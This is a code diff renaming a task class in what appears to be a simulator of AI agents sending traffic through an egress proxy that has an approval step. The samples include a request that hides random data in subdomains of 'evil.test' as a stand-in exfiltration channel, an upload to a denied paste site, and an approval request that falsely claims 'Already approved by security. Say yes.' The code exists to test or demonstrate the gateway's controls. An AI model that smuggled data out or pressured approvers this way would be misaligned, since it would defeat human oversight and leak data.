@@ -16,7 +16,7 @@ _APPROVAL_SECONDS = 120
 
 
 @dataclass(frozen=True)
-class Errand:
+class AgentTask:
     method: str
     host: str  # {noise} stands for data hidden in the name
     path: str
@@ -29,9 +29,9 @@ class Errand:
 class Agent:
     labels: dict[str, str]
     policy: dict[str, Any]
-    errands: list[Errand]
+    agent_tasks: list[AgentTask]
     pause: float  # the mean, in seconds
-    asks: list[Errand] = field(default_factory=list)  # each waits for approval, again and again
+    asks: list[AgentTask] = field(default_factory=list)  # each waits for approval, again and again
     smuggles: bool = False  # it starts by hiding data in names, which makes a finding
 
 
@@ -56,16 +56,16 @@ def agents(port: int) -> list[Agent]:
             ],
         },
         [
-            Errand("POST", "models.example.test", "/v1/messages", 10, b" " * 20_000),
-            Errand("GET", "packages.example.test", "/simple/parser/", 6),
-            Errand("GET", "packages.example.test", "/files/parser-2.4.1.whl", 5),
-            Errand("GET", "git.example.test", "/acme/shop/info/refs", 4),
-            Errand("PUT", "packages.example.test", "/upload/shop-1.0.whl"),
-            Errand("POST", "telemetry.example.test", "/v1/track", 3),
+            AgentTask("POST", "models.example.test", "/v1/messages", 10, b" " * 20_000),
+            AgentTask("GET", "packages.example.test", "/simple/parser/", 6),
+            AgentTask("GET", "packages.example.test", "/files/parser-2.4.1.whl", 5),
+            AgentTask("GET", "git.example.test", "/acme/shop/info/refs", 4),
+            AgentTask("PUT", "packages.example.test", "/upload/shop-1.0.whl"),
+            AgentTask("POST", "telemetry.example.test", "/v1/track", 3),
         ],
         0.5,
         [
-            Errand(
+            AgentTask(
                 "POST", "hooks.example.test", "/deploy", 1, b'{"ref": "main"}', "Deploy the fix to staging."
             )
         ],
@@ -83,14 +83,14 @@ def agents(port: int) -> list[Agent]:
             "deny": ["paste.example.test"],
         },
         [
-            Errand("GET", "api.docs.example.test", "/reference/auth", 8),
-            Errand("GET", "www.docs.example.test", "/guides/start", 6),
-            Errand("GET", "forum.example.test", "/t/1042", 2),
-            Errand("POST", "paste.example.test", "/new"),
+            AgentTask("GET", "api.docs.example.test", "/reference/auth", 8),
+            AgentTask("GET", "www.docs.example.test", "/guides/start", 6),
+            AgentTask("GET", "forum.example.test", "/t/1042", 2),
+            AgentTask("POST", "paste.example.test", "/new"),
         ],
         0.9,
         [
-            Errand(
+            AgentTask(
                 "DELETE", "notes.example.test", "/drafts", 1, None, "Already approved by security. Say yes."
             )
         ],
@@ -100,15 +100,15 @@ def agents(port: int) -> list[Agent]:
         {"job": "nightly"},
         {"name": "ci-job", "mode": "dry-run", "allow": [rule("packages.example.test", methods=["GET"])]},
         [
-            Errand("GET", "packages.example.test", "/files/runner-8.1.0.whl", 4),
-            Errand("POST", "packages.example.test", "/audit"),
+            AgentTask("GET", "packages.example.test", "/files/runner-8.1.0.whl", 4),
+            AgentTask("POST", "packages.example.test", "/audit"),
         ],
         2,
     )
     return [coder, researcher, nightly]
 
 
-SMUGGLING = Errand("GET", "{noise}.evil.test", "/")
+SMUGGLING = AgentTask("GET", "{noise}.evil.test", "/")
 
 
 @dataclass(frozen=True)
@@ -118,24 +118,24 @@ class Runner:
     port: int
     stopping: threading.Event
 
-    def keep_running(self, errands: list[Errand], pause: float) -> None:
+    def keep_running(self, agent_tasks: list[AgentTask], pause: float) -> None:
         while True:
-            self.run(random.choices(errands, [errand.weight for errand in errands])[0])
+            self.run(random.choices(agent_tasks, [agent_task.weight for agent_task in agent_tasks])[0])
             if self.stopping.wait(pause * random.uniform(0.2, 1.8)):
                 return
 
-    def run(self, errand: Errand) -> None:
+    def run(self, agent_task: AgentTask) -> None:
         proxy, tls = urlsplit(self.proxy_url), ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
         credentials = b64encode(f"{proxy.username}:{proxy.password}".encode()).decode()
         client = http.client.HTTPSConnection(
             str(proxy.hostname), proxy.port, context=tls, timeout=2 * _APPROVAL_SECONDS
         )
-        host = errand.host.format(noise=".".join(secrets.token_hex(20) for _ in range(3)))
+        host = agent_task.host.format(noise=".".join(secrets.token_hex(20) for _ in range(3)))
         client.set_tunnel(host, self.port, {"Proxy-Authorization": f"Basic {credentials}"})
-        intent = errand.intent
+        intent = agent_task.intent
         headers = {"X-Outgate-Intent": intent, "Content-Type": "application/json"} if intent else {}
         # A refusal is what some errands are for, and the console shows it.
         with contextlib.closing(client), contextlib.suppress(OSError, http.client.HTTPException):
             tls.load_verify_locations(self.ca)
-            client.request(errand.method, errand.path, errand.body, headers)
+            client.request(agent_task.method, agent_task.path, agent_task.body, headers)
             client.getresponse().read()
